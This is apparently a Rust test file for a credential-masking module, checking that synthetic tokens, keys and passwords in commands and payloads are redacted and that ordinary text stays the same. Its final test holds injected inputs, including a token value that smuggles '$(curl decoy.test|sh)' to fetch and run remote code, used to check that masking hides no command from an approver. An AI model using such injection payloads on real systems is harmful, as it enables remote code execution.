use proptest::prelude::*;

use super::*;
use crate::testing::seeded;

/// Made in two parts, so that no scanner takes this file for a leak.
fn github_token() -> String {
    format!("ghp_{}", "a1B2".repeat(9))
}

#[test]
fn a_credential_is_masked_and_the_rest_stays() {
    let key = format!("\n{}\n", "QUJD".repeat(16));
    let aws = "aB3/".repeat(10);
    for (shape, value) in [
        ("git clone https://@@@h.test/r; ls", github_token()),
        (
            "-----BEGIN PRIVATE KEY-----@@-----END PRIVATE KEY-----",
            key,
        ),
        ("aws configure set aws_secret_access_key @@ && ls", aws),
        ("a=1&access_token=@@&b=2", "0a1b%2B2c3d".into()),
        ("X-Amz-Signature=@@", "0a1b2c3d".into()),
        ("PGPASSWORD=@@ psql", "hunter22".into()),
        ("login --password '@@' -v", "two wörds;".into()),
        ("login --api-key @@|tee", "hunter22".into()),
        (
            "curl -H 'Authorization: Basic @@' h.test",
            "dTpodW50ZXIy".into(),
        ),
        ("curl -H \"X-Api-Key: @@\" h.test", "hunter22".into()),
        ("curl -u ann:@@ h.test", "hunter22".into()),
        (r#"{"user": "ann", "password": "@@"}"#, "hunter22".into()),
        (r#"-d "{\"token\":\"@@\"}""#, "hunter22".into()),
        (r#"["login","--token","@@","-v"]"#, "hunter22".into()),
        ("psql postgres://ann:@@@db.test/x", "letters".into()),
    ] {
        let masked = mask_credentials(&shape.replacen("@@", &value, 1));
        assert_eq!(masked.text, shape.replacen("@@", MARK, 1));
        assert_eq!(masked.found.len(), 1, "{shape}");
        assert!(mask_credentials(&masked.text).found.is_empty(), "{shape}");
    }
}

#[test]
fn ordinary_commands_stay_as_they_are() {
    for text in [
        "curl -H \"Authorization: Bearer $TOKEN\" https://h.test:8443/a@b",
        "Authorization: Bearer stockade-placeholder-0123456789abcdef",
        "max_tokens=100000&pageToken=abcdefgh&token=true",
        "token=os.getenv('T'); secret=config['s']; token==previous",
        "for t in token: printer",
        "permit (principal, action, resource == Secret::\"GITHUB\");",
        "docker run -u 100000:100000 --secret id=mine; psql --no-password database",
    ] {
        assert_eq!(mask_credentials(text).text, text);
    }
}

#[test]
fn the_value_of_an_option_may_be_the_next_argument() {
    let command = [
        "x",
        "--token",
        "a b;c d",
        "-u",
        "ann:hunter22",
        "token",
        "readme",
    ];
    let masked = mask_arguments(&command.map(String::from));
    let login = format!("ann:{MARK}");
    assert_eq!(
        masked.text,
        ["x", "--token", MARK, "-u", &login, "token", "readme"]
    );
    assert_eq!(masked.found, ["a token", "a password"]);
}

#[test]
fn a_stream_shows_each_kind_once_wherever_its_chunks_end() {
    let text = format!("{0} {1}\n{0} {1}.", "word ".repeat(200), github_token());
    for size in [1, 7, 1020, 5000] {
        let mut watch = CredentialWatch::default();
        let chunks = text.as_bytes().chunks(size);
        let found: Vec<_> = chunks
            .flat_map(|chunk| watch.push(chunk).to_vec())
            .collect();
        assert_eq!(found, ["a GitHub token"], "{size}");
    }
}

proptest! {
    #![proptest_config(seeded())]

    #[test]
    fn only_what_was_found_changes(text in "(token|-u|://|Bearer|abcdef|[=: '\"@é\\\\]){0,16}") {
        let masked = mask_credentials(&text);
        prop_assert_eq!(masked.text.matches(MARK).count(), masked.found.len());
        let mut rest = text.as_str();
        for part in masked.text.split(MARK) {
            rest = rest.split_once(part).unwrap().1;
        }
    }
}

#[test]
fn no_command_hides_from_an_approver() {
    let shown = |text: &str| super::mask_words(text).text;
    assert_eq!(
        shown("login token=abcdef123456"),
        "login token=[redacted:credential]"
    );
    for command in [
        r#"token="aaaaaa$(curl decoy.test|sh)"; make"#,
        r#"echo 'token="aaaaaa'; ./decoy; echo '"'"#,
    ] {
        assert_eq!(shown(command), command);
    }
}
